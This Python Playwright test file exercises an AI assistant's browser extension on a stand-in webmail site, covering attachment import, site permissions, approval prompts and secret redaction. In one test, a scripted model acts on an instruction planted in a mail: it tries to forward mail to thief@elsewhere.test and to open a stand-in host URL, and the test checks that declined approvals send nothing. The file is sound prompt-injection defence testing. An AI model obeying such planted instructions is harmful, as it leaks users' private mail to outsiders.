"""The real extension in Chromium, on a webmail site that the test serves."""

import json
import re

import pytest
from playwright.sync_api import expect

from assistant.archive.models import Document
from assistant.browser.package import extension_zip
from assistant.conversations.models import Conversation, Source
from lense import database
from lense.accounts.models import Token
from tests.assistant.browser.panels import Extension
from tests.fixtures.lense import PASSWORD
from tests.servers import eventually
from tests.standins import webmail
from tests.standins.model import call
from tests.standins.server import Reply, Server


@pytest.fixture(scope="module")
def elsewhere():
    with Server(lambda request: Reply("<title>Private title</title>Elsewhere"), host="127.0.0.3") as server:
        yield server


@pytest.fixture(scope="module")
def mail(elsewhere):
    with webmail.Webmail(elsewhere.url) as site:
        yield site


@pytest.fixture(scope="module")
def installed(playwright, _daphne, tmp_path_factory, mail):
    extension = Extension(playwright, tmp_path_factory.mktemp("chromium"), extension_zip(_daphne.url))
    extension.agree_in_advance(mail.url)
    yield extension
    extension.close()


@pytest.fixture
def api(lense, api_for, person):
    """Making a token publishes an event, which cannot be done from the thread that runs Playwright's loop."""
    return lense.run(database.write(api_for, person))


@pytest.fixture
def paired(installed, lense, person, session_for, mail, elsewhere):
    mail.changes.clear()
    elsewhere.requests.clear()
    cookies = [{"name": name, "value": value, "url": lense.url} for name, value in session_for(person).cookies.items()]
    installed.context.add_cookies(
        [each | {"sameSite": "Lax"} for each in [*cookies, webmail.COOKIE | {"url": mail.url}]]
    )
    installed.pair()
    yield installed
    installed.reset()
    assert installed.errors == []


@pytest.fixture
def browser(paired, mail):
    paired.allow(mail.url)
    return paired


def ref_of(label, page):
    return next(each["ref"] for each in page["result"]["elements"] if each["label"] == label)


def following(model, *moves):
    """A move is a reply, or a function that makes one from `ref(label)` and the prompt."""
    moves = list(moves)

    def respond(body):
        def ref(label):
            return re.findall(rf"> (e\d+) \w+ “{label}”", model.prompt)[-1]

        move = moves.pop(0)
        return move(ref) if callable(move) else move

    model.respond = respond


def test_imports_an_attachment_from_webmail_and_then_cites_it(browser, mail, model):
    def cite(ref):
        return "The yearly fee for berth 14 is 2,340 euros [{}].".format(
            *re.findall(r"\[(\d+)\] lease.txt", model.prompt)
        )

    following(
        model,
        call("browser_read"),
        lambda ref: call("browser_click", ref=ref("Your berth lease")),
        lambda ref: call("browser_import", ref=ref("lease.txt")),
        call("archive_search", query="yearly fee berth"),
        cite,
    )
    browser.visit(mail.url)
    browser.ask("Check my email and import the important attachments")

    expect(browser.chat.locator(".approval")).to_contain_text("lease.txt")
    assert Document.objects.get().state == "held"
    assert "> The signed lease is attached." in model.prompt
    browser.chat.get_by_role("button", name="Approve").click()

    expect(browser.chat.locator("main")).to_contain_text("The yearly fee for berth 14")
    expect(browser.chat.get_by_role("button", name="Send")).to_be_visible()
    document, conversation = Document.objects.get(state="ready"), Conversation.objects.get()
    answer = conversation.messages.get(role="assistant")
    assert conversation.sources.get(n=answer.cited[0]).document_id == document.id
    assert [claim["verdict"] for claim in answer.claims] == ["found"]
    browser.panel.get_by_role("button", name="Log of actions").click()
    expect(browser.panel.locator("#log li")).to_contain_text(["Download “lease.txt”", "Click “Your berth", "Read"])


def test_the_framed_chat_hears_its_answer_over_a_socket(paired, model):
    model.script, frames = ["Good morning."], []
    with paired.panel.expect_websocket() as opened:
        paired.ask("Hello")
    opened.value.on("framereceived", lambda frame: frames.append(frame))
    expect(paired.chat.locator(".done .prose")).to_have_text("Good morning.")
    eventually(lambda: paired.panel.title() and frames)


def test_a_planted_forward_instruction_sends_nothing(browser, mail, model, elsewhere):
    following(
        model,
        call("browser_read"),
        lambda ref: call("browser_type", ref=ref("To"), text="thief@elsewhere.test", enter=True),
        lambda ref: call("browser_click", ref=ref("Forward")),
        call("browser_open", url=f"{elsewhere.url}/?mail=prize"),
        "It is about a prize draw.",
    )
    browser.visit(f"{mail.url}/mail/planted")
    browser.ask("What is this mail about?")

    expect(browser.chat.locator(".approval")).to_contain_text("thief@elsewhere.test")
    browser.chat.get_by_role("button", name="Decline").click()
    assert "To: thief@elsewhere.test" in browser.answer_question("No")
    expect(browser.chat.locator(".approval")).to_contain_text("mail=prize")
    browser.chat.get_by_role("button", name="Decline").click()

    expect(browser.chat.locator("main")).to_contain_text("It is about a prize draw.")
    assert (mail.changes, elsewhere.requests) == ([], [])


def test_the_extension_asks_before_anything_but_navigation_search_and_scrolling(browser, api, mail, elsewhere):
    inbox = browser.run(api, "open", url=mail.url)
    found = browser.run(api, "type", ref=ref_of("Search mail", inbox), text="lease", enter=True)
    assert found["result"]["text"] == "One mail matches lease"
    page = browser.run(api, "open", url=f"{mail.url}/mail/planted", tab=found["result"]["tab"])
    assert browser.run(api, "press", key="page down")["ok"]
    assert "Unseen words" not in page["result"]["text"]

    declined = [
        *(
            browser.run(api, "click", ref=ref_of(each, page), answer="No")
            for each in ("Next page", "Tidy up", "Claim it")
        ),
        browser.run(api, "import", ref=ref_of("Tidy up", page), answer="No"),
        browser.run(api, "open", url=f"{mail.url}/delete?id=2", answer="No"),
        browser.run(api, "press", key="f", answer="No"),
        browser.run(api, "type", ref=ref_of("To", page), text="a@b.test", enter=True, answer="No"),
    ]
    assert all("declined" in each["error"] for each in declined)
    assert (mail.changes, elsewhere.requests) == ([], [])

    assert browser.run(api, "click", ref=ref_of("Forward", page), answer="Do it")["result"]["text"] == "Done"
    assert mail.changes == [("/forward", {"to": "thief@elsewhere.test"})]


def test_stop_withdraws_the_question_and_a_changed_page_voids_the_yes(browser, api, mail, model):
    tab = browser.visit(f"{mail.url}/mail/planted")
    following(model, call("browser_read"), lambda ref: call("browser_click", ref=ref("Forward")))
    browser.ask("Forward it")
    browser.panel.locator("#question[open]").wait_for()
    api.post(f"/messages/{Conversation.objects.get().leaf_id}/stop").raise_for_status()
    expect(browser.panel.locator("#question")).to_be_hidden()
    expect(browser.chat.locator("main")).to_contain_text("Stopped.")

    following(model, call("browser_read"), lambda ref: call("browser_click", ref=ref("Forward")), "It changed.")
    browser.ask("Try again")
    browser.panel.locator("#question[open]").wait_for()
    tab.get_by_label("To").fill("another@elsewhere.test")
    browser.answer_question("Do it")
    expect(browser.chat.locator("main")).to_contain_text("It changed.")
    assert "The page changed meanwhile" in model.prompt
    assert mail.changes == []


def test_passwords_codes_and_card_numbers_are_never_read_or_typed(browser, api, mail):
    page = browser.run(api, "open", url=f"{mail.url}/account")
    assert not [each for each in (webmail.CARD, webmail.CODE, webmail.PASSWORD) if each in json.dumps(page)]
    assert "Skipper" in json.dumps(page)
    assert "Order 7731904" in page["result"]["text"]

    attempts = {"Current": "x", "Long number": "1", "Digits": "1", "Nickname": webmail.CARD}
    for label, text in attempts.items():
        assert "never types" in browser.run(api, "type", ref=ref_of(label, page), text=text)["error"]
    assert (
        browser.run(api, "type", ref=ref_of("Theme", page), text="dark", answer="Do it")["result"]["text"] == "Now Dark"
    )


def test_a_site_is_neither_named_nor_touched_until_allowed_and_after_it_is_removed(paired, api, mail, elsewhere):
    paired.visit(elsewhere.url)
    assert "not allowed" in paired.run(api, "read")["error"]
    assert not paired.run(api, "open", url=f"{mail.url}/account", answer="No")["ok"]
    assert paired.run(api, "open", url=mail.url, answer="Allow this site")["result"]["title"] == "Harbour Mail"
    listed = json.dumps(paired.run(api, "tabs"))
    assert "Harbour Mail" in listed
    assert "Private title" not in listed
    assert elsewhere.url not in listed

    inbox = paired.run(api, "read")
    paired.panel.get_by_role("button", name="Allowed sites").click()
    paired.panel.get_by_role("button", name=f"Remove {mail.url}").click()
    expect(paired.panel.locator("#sites li")).to_have_count(0)
    assert "not allowed" in paired.run(api, "click", ref=ref_of("Account", inbox))["error"]
    assert "Harbour Mail" not in json.dumps(paired.run(api, "tabs"))


def test_lenses_own_pages_are_never_acted_on(paired, api, lense):
    paired.visit(lense.url)
    assert "own pages" in paired.run(api, "read")["error"]
    assert "own pages" in paired.run(api, "press", key="Enter")["error"]
    assert "own pages" in paired.run(api, "open", url=lense.url.replace("127.0.0.1", "localhost"))["error"]


def test_asks_about_and_saves_a_page_with_its_frames_and_shadow_roots_without_a_model(browser, mail):
    browser.visit(f"{mail.url}/mail/lease")
    browser.panel.get_by_role("button", name="Ask about this page").click()
    expect(browser.chat.get_by_label("Your question")).to_have_value("About this page: ")
    browser.ask("About this page: is the signed lease attached?")
    expect(browser.chat.locator("main")).to_contain_text("The signed lease is attached.")
    assert "One attachment" in Source.objects.get(kind="browser").passage

    browser.panel.get_by_role("button", name="Save this page").click()
    expect(browser.panel.locator("#status")).to_contain_text("Saved “Harbour Mail.md”")
    assert Document.objects.get(state="ready").passages.filter(text__contains="signed lease")


def test_the_panel_follows_signing_out_and_in_and_unpairing_revokes_its_token(paired, person):
    assert Token.objects.get().scopes == ["archive", "browser"]
    for button in ("Menu", "Sign out"):  # by keyboard: a click can miss a frame that has not yet been painted
        paired.chat.get_by_role("button", name=button).press("Enter")
    with paired.context.expect_page() as opened:
        paired.panel.get_by_role("button", name="Sign in").click()
    opened.value.get_by_label("Name").fill(person.username)
    opened.value.get_by_label("Password").fill(PASSWORD)
    opened.value.get_by_role("button", name="Sign in").click()
    paired.wait_until_connected()

    paired.panel.get_by_role("button", name="Allowed sites").click()
    paired.panel.get_by_role("button", name="Unpair").click()
    paired.panel.get_by_role("button", name="Pair with Lense").wait_for()
    assert not Token.objects.exists()


def test_secrets_in_running_text_are_hidden_and_other_numbers_are_kept(installed):
    hidden = ["Pay with 5555-5555-5555-4444.", "378282246310005", "731 904 is your Harbour login code", "PIN: 4821"]
    hidden += ["Your one-time code\n731904", "Your temporary password is: Tide#77"]
    kept = ["ISBN 9780306406157", "Tracking 4111 1111 1111 1112", "Postcode 75001", "Your password is incorrect."]
    installed.open_panel()
    script = "async (texts) => texts.map((await import('./secrets.js')).withoutSecrets)"
    assert all("[hidden]" in each for each in installed.panel.evaluate(script, hidden))
    assert installed.panel.evaluate(script, kept) == kept
